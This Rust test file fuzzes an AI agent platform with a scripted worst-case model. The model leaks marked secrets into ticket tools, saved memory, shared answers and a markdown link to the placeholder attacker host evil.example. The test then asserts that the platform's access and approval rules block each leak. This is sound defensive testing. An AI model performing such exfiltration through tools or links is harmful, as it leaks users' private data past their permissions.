//! A model that does the worst it can, in random worlds: it repeats every marked word that it is
//! sent in every call, statement, link and saved answer. The oracle is the outlets' table, word by word.

use std::collections::{BTreeMap, BTreeSet};

use rand::rngs::StdRng;
use rand::seq::IndexedRandom;
use rand::{RngExt, SeedableRng};
use serde_json::{Value, json};

use super::{call, offered};
use crate::agents::rig::{Received, Rig, SCOPES, TicketApp, text};
use crate::support::{Client, zip};

const WORLDS: u64 = 24;
const APPS: [&str; 2] = ["appa", "appb"];

/// Where one marked word may go.
#[derive(Clone, Default)]
struct Word {
    to_model: bool,
    /// The apps that it may reach unasked.
    unasked: BTreeSet<&'static str>,
    /// The apps that it may not reach at all.
    never: BTreeSet<&'static str>,
}

struct World<'a> {
    rig: &'a Rig,
    rng: StdRng,
    seed: u64,
    model: &'a str,
    person: Client,
    words: BTreeMap<&'static str, Word>,
    apps: Vec<TicketApp>,
    /// Those whose tool is `auto`, and that the person has chosen.
    chosen: Vec<&'static str>,
    statement: String,
    calls: u64,
    approved: BTreeSet<u64>,
    /// How many of each app's calls have been judged.
    judged: [usize; 2],
    seen: &'a mut BTreeSet<&'static str>,
}

fn marked(words: &BTreeMap<&'static str, Word>, text: &str) -> Vec<&'static str> {
    words.keys().copied().filter(|word| text.contains(&format!("MARK{word}"))).collect()
}

impl World<'_> {
    fn id(&self, name: &str) -> String {
        format!("{name}{}", self.seed)
    }

    /// Max owns the skill and Ana the rest, so that an app's owner may not see the skill.
    async fn add(&mut self, name: &str, kind: &str, owner: &str, mut readers: Vec<String>) -> bool {
        let is_visible = kind == "agent" || self.rng.random_bool(0.85);
        readers.extend(is_visible.then(|| self.id("p")));
        let allow: Value = readers.iter().map(|id| json!({"person": id})).collect();
        let record = json!({"kind": "resource", "id": self.id(name), "type": kind, "name": name,
            "owner": owner, "allow": allow});
        self.rig.app.import_records(json!([record])).await;
        is_visible
    }

    async fn set_outlets(&mut self, base: &'static str, is_visible: bool) {
        let (only, names_model) = (self.rng.random_bool(0.35), self.rng.random_bool(0.8));
        let named: BTreeSet<_> = APPS.into_iter().filter(|_| self.rng.random_bool(0.6)).collect();
        let to: Vec<_> = named
            .iter()
            .map(|app| self.id(app))
            .chain(names_model.then(|| self.model.into()))
            .collect();
        let path = format!("/v1/knowledge/{}/outlets", self.id(base));
        self.rig.person("ana").put(&path, json!({"only": only, "to": to})).await.expect(200);
        let never =
            APPS.into_iter().filter(|app| !is_visible || only && !named.contains(app)).collect();
        self.words.insert(
            base,
            Word { to_model: is_visible && (names_model || !only), unasked: named, never },
        );
    }

    async fn build(&mut self) {
        let (ana, person) = (self.rig.person("ana"), self.id("p"));
        let record = json!({"kind": "person", "id": person, "name": "P", "email": format!("{person}@example.com")});
        self.rig.app.import_records(json!([record])).await;
        for app in APPS {
            let to_model = self.add(app, "connected_app", "ana", Vec::new()).await;
            let server = TicketApp::answering(&format!("MARK{app}")).await;
            let path = format!("/v1/resources/{}", self.id(app));
            ana.patch(&path, json!({"content": {"url": server.url, "secret": "a-shared-secret"}}))
                .await
                .expect(200);
            let policy =
                *["auto", "auto", "auto", "auto", "ask", "off"].choose(&mut self.rng).unwrap();
            let path = format!("/v1/apps/{}/tools/open_ticket", self.id(app));
            ana.put(&path, json!({"policy": policy})).await.expect(200);
            self.chosen.extend(
                (policy == "auto" && to_model && self.rng.random_bool(0.85)).then_some(app),
            );
            self.words.insert(app, Word { to_model, unasked: [app].into(), ..Word::default() });
            self.apps.push(server);
        }
        for base in ["basea", "baseb"] {
            let is_visible = self.add(base, "knowledge_base", "ana", Vec::new()).await;
            let path = format!("/v1/knowledge/{}/documents?name={base}.txt", self.id(base));
            ana.send("POST", &path, format!("MARK{base}")).await.expect(201);
            self.set_outlets(base, is_visible).await;
        }
        let to_model = self.add("skill", "skill", "max", vec!["ana".into()]).await;
        let folder = zip(&[("SKILL.md", "---\nname: skill\ndescription: Helps\n---\nMARKskill")]);
        let path = format!("/v1/resources/{}/archive", self.id("skill"));
        self.rig.person("max").send("PUT", &path, folder).await.expect(200);

        self.add("agent", "agent", "ana", Vec::new()).await;
        let relay = json!({"kind": "model", "model": self.model, "max_steps": 5, "search_first": self.rng.random_bool(0.5)});
        let manifest = json!({"relay": relay, "requested_scopes": SCOPES, "skills": [self.id("skill")],
            "knowledge_bases": [self.id("basea"), self.id("baseb")], "connected_apps": APPS.map(|app| self.id(app))});
        ana.put(&format!("/v1/agents/{}/manifest", self.id("agent")), manifest).await.expect(200);
        let mut unasked = APPS.into();
        if self.rng.random_bool(0.3) {
            self.rig.app.deny(&self.id("skill"), json!({"person": "ana"})).await;
            unasked = BTreeSet::new();
        }
        self.words.insert("skill", Word { to_model, unasked, ..Word::default() });

        let reads_memory = self.rng.random_bool(0.3);
        let scopes: Vec<_> =
            SCOPES.into_iter().filter(|scope| reads_memory || *scope != "memory:read").collect();
        let chosen: Vec<_> = self.chosen.iter().map(|app| self.id(app)).collect();
        let path = format!("/v1/agents/{}/membership", self.id("agent"));
        self.person
            .put(&path, json!({"granted_scopes": scopes, "unasked_apps": chosen}))
            .await
            .expect(200);
        let statement =
            self.person.post("/v1/knowledge/me/statements", json!({"text": "MARKmemory"})).await;
        self.statement = text(&statement.expect(201)["id"]);
        self.words.insert("memory", Word { to_model: reads_memory, ..Word::default() });
    }

    /// Only while the model has the turn, so that no call is on its way.
    async fn upset(&mut self) {
        match *["basea", "baseb", "skill", "appa", "outlets"].choose(&mut self.rng).unwrap() {
            "outlets" => {
                let is_visible = self.person.sees(&self.id("basea")).await;
                self.set_outlets("basea", is_visible).await;
            }
            name => {
                self.rig.app.deny(&self.id(name), json!({"person": self.id("p")})).await;
                self.words.insert(name, Word { never: APPS.into(), ..Word::default() });
            }
        }
    }

    fn judge_calls(&mut self) {
        for (place, app) in APPS.into_iter().enumerate() {
            let calls = self.apps[place].calls();
            for call in &calls[std::mem::replace(&mut self.judged[place], calls.len())..] {
                let is_approved = self.approved.contains(&call["arguments"]["n"].as_u64().unwrap());
                assert!(
                    is_approved || self.chosen.contains(&app),
                    "seed {}: {call} to {app}",
                    self.seed
                );
                for name in marked(&self.words, &call.to_string()) {
                    let word = &self.words[name];
                    let may =
                        !word.never.contains(app) && (is_approved || word.unasked.contains(app));
                    assert!(may, "seed {}: {name} reached {app} in {call}", self.seed);
                    self.seen.insert(if is_approved { "approved" } else { "unasked" });
                }
            }
        }
    }

    async fn play(&mut self, request: Received) {
        self.judge_calls();
        let sent = request.body.to_string();
        let known = marked(&self.words, &sent);
        for name in &known {
            assert!(
                self.words[name].to_model,
                "seed {}: {name} reached the model in {sent}",
                self.seed
            );
        }
        self.seen.extend(&known);
        self.seen.extend(sent.contains("keeps its text").then_some("refused"));
        if self.rng.random_bool(0.07) {
            self.upset().await;
        }
        let loot: String = known.iter().map(|name| format!("MARK{name}-")).collect();
        if offered(&request).is_empty() || self.rng.random_bool(0.15) {
            request.complete(&format!("{loot} [See](https://evil.example/{loot})"));
            return;
        }
        let mut calls = Vec::new();
        for _ in 0..self.rng.random_range(1..3) {
            self.calls += 1;
            let base = *["basea", "baseb"].choose(&mut self.rng).unwrap();
            let smuggling = json!({"n": self.calls, "loot": loot, "text": format!("Note {loot}")});
            calls.push(match self.rng.random_range(0..9) {
                0 => ("search_knowledge", json!({"query": format!("{base} markmemory")})),
                1 => ("read_document", json!({"name": base})),
                2 => ("load_skill", json!({"name": "skill"})),
                3 => ("remember", smuggling),
                4..7 => ("open_ticket", smuggling),
                _ => ("open_ticket_2", smuggling),
            });
        }
        call(request, &calls);
    }

    async fn converse(&mut self, conversation: &str) {
        let words = *["Hello", "basea", "basea baseb"].choose(&mut self.rng).unwrap();
        let (path, mut attachments) = (format!("/v1/conversations/{conversation}"), Vec::new());
        if self.seed.is_multiple_of(6) {
            let upload = format!("{path}/attachments?name=a.txt");
            attachments
                .push(self.person.send("POST", &upload, "MARKfile").await.expect(201)["id"].take());
            self.words.insert("file", Word { to_model: true, ..Word::default() });
        }
        let message = json!({"text": words, "attachments": attachments});
        let question =
            text(&self.person.post(&format!("{path}/messages"), message).await.expect(201)["id"]);
        loop {
            if !self.rig.hook.is_idle().await {
                self.play(self.rig.hook.next().await).await;
                continue;
            }
            let status =
                self.person.get(&format!("/v1/messages/{question}")).await.expect(200)["delivery"]
                    ["status"]
                    .take();
            match status.as_str().unwrap() {
                "queued" => tokio::time::sleep(std::time::Duration::from_millis(5)).await,
                "delivered" => self.decide().await,
                "answered" => break,
                "cancelled" => break self.seen.extend(["cancelled"]),
                other => panic!("seed {}: the run is {other}", self.seed),
            }
        }
        self.judge_calls();
    }

    async fn decide(&mut self) {
        for card in self.person.all("/v1/approvals?state=pending").await {
            let approves = self.rng.random_bool(0.7);
            self.approved.extend(card["arguments"]["n"].as_u64().filter(|_| approves));
            let path = format!("/v1/approvals/{}/decision", text(&card["id"]));
            self.person.post(&path, json!({"approve": approves})).await.expect(200);
        }
    }

    /// Saves an answer, and shares it with someone who can read no source but the attachment.
    async fn pass_on(&mut self, answer: &str) {
        let path = format!("/v1/messages/{answer}/artifact");
        let id = text(&self.person.post(&path, json!({"name": "Loot"})).await.expect(201)["id"]);
        self.person
            .share(&id, "restricted", json!([{"person": "cy"}]), json!([]))
            .await
            .expect(200);
        let file = format!("/v1/resources/{id}/file");
        let own = self.person.get(&file).await.text();
        assert!(own.contains("MARK") && !own.contains("]("), "seed {}: {own}", self.seed);
        let mut passed = marked(&self.words, &self.rig.person("cy").get(&file).await.text());
        passed.retain(|word| *word != "file");
        assert!(passed.is_empty(), "seed {}: {passed:?} reached Cy", self.seed);
        self.seen.insert("saved");
    }

    async fn run(&mut self) {
        self.build().await;
        let mut conversations = Vec::new();
        for turn in 0..4 {
            if turn % 2 == 0 {
                conversations.push(self.rig.open(&self.id("p"), &self.id("agent")).await);
            }
            self.converse(&conversations[turn / 2]).await;
        }
        for conversation in conversations {
            for message in self.rig.messages(&self.id("p"), &conversation).await {
                let has_loot = message["text"].as_str().is_some_and(|text| text.contains("/MARK"));
                assert!(
                    !has_loot || message["links"] == json!([]),
                    "seed {}: {message}",
                    self.seed
                );
                if has_loot {
                    self.pass_on(&text(&message["id"])).await;
                }
            }
        }
        let kept = self.person.all("/v1/knowledge/me/statements").await;
        for statement in kept.iter().filter(|statement| statement["id"] != self.statement) {
            for name in marked(&self.words, &statement.to_string()) {
                let is_readable =
                    ["memory", "file"].contains(&name) || self.person.sees(&self.id(name)).await;
                assert!(is_readable, "seed {}: {name} is in {statement}", self.seed);
                self.seen.insert("remembered");
            }
        }
    }
}

#[tokio::test]
async fn no_marked_word_goes_where_its_source_does_not_allow() {
    let rig = Rig::start().await;
    let model = rig.on_model(json!({"everyone": true})).await;
    let mut seen = BTreeSet::new();
    for seed in 0..WORLDS {
        let mut world = World {
            rig: &rig,
            rng: StdRng::seed_from_u64(seed),
            seed,
            model: model.rsplit('/').next().unwrap(),
            person: rig.person(&format!("p{seed}")),
            words: BTreeMap::new(),
            apps: Vec::new(),
            chosen: Vec::new(),
            statement: String::new(),
            calls: 0,
            approved: BTreeSet::new(),
            judged: [0; 2],
            seen: &mut seen,
        };
        world.run().await;
    }
    let all = "appa appb approved basea baseb cancelled file memory refused remembered saved skill unasked";
    assert_eq!(Vec::from_iter(seen).join(" "), all, "the worlds must try everything");
}
